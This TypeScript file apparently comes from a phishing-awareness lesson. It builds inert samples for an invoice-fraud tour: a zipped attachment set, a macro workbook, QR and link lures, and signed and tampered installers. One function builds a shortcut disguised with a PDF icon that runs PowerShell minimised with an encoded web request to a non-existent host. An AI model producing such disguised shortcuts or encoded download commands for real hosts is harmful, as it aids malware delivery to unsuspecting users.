// The invoice tour's files. They show real tricks, but do nothing, and no address in them can exist.
import { zipSync } from 'fflate';
import { macroWorkbook, pdfOfText } from './documents.ts';
import installerSigning from './installer-signing.json' with { type: 'json' };
import { unsignedInstaller, ZIP_TIME } from './installer.ts';
import {
  ARCHIVED,
  FILE_NAMES,
  LYING_LINK,
  MAIL,
  PASTED_COMMAND,
  QR_ADDRESS,
  SUPPLIER,
  UPDATE_HOSTS,
  type InvoiceFile,
} from './invoice-story.ts';
import { buildMail } from './mail.ts';
import { qrPng } from './qr-picture.ts';
import { ascii } from './writer/build-pe.ts';
import { ordinaryProgram } from './programs.ts';
import { withSignature } from './recorded-signature.ts';
import { buildShortcut, encodedCommand } from './shortcuts.ts';

/** It asks for a page that cannot exist, and would run nothing even if it got one. */
function disguisedShortcut(): Uint8Array {
  return buildShortcut({
    target: 'powershell.exe',
    arguments: `-enc ${encodedCommand('Invoke-WebRequest https://stranger.invalid/next')}`,
    icon: 'Reminder.pdf',
    isMinimised: true,
  });
}

/** The e-mail, and each file in it. */
export function buildMailedFiles(): Record<
  (typeof ARCHIVED)[number] | 'archive' | 'mail',
  Uint8Array
> {
  const inside = {
    program: ordinaryProgram(SUPPLIER),
    shortcut: disguisedShortcut(),
    pdf: pdfOfText('A harmless sample', [
      'This document was made by Bytelens for a lesson.',
      'It has no script, no link and no attachment.',
      'A real document of this kind would hold the terms of a sale, or the minutes of a meeting.',
    ]),
    workbook: macroWorkbook(),
  };
  const archive = zipSync(Object.fromEntries(ARCHIVED.map((id) => [FILE_NAMES[id], inside[id]])), {
    mtime: ZIP_TIME,
  });
  const attachments = { [FILE_NAMES.archive]: archive };
  return { ...inside, archive, mail: buildMail({ ...MAIL, bodyType: 'text/plain', attachments }) };
}

/** The lures that need no attachment. */
export function buildLures(): Record<'reminder' | 'qr' | 'command', Uint8Array> {
  const body = `<p>You can also pay online: <a href="${LYING_LINK.address}">${LYING_LINK.shown}</a>`;
  return {
    reminder: buildMail({ ...MAIL, body, bodyType: 'text/html', attachments: {} }),
    qr: qrPng(QR_ADDRESS),
    command: ascii(PASTED_COMMAND),
  };
}

export function buildInvoiceFiles(): Record<InvoiceFile, Uint8Array> {
  const [installer, tampered] = [UPDATE_HOSTS.installer, UPDATE_HOSTS.tampered].map((host) =>
    withSignature(unsignedInstaller(host), installerSigning),
  );
  return { ...buildMailedFiles(), ...buildLures(), installer, tampered };
}
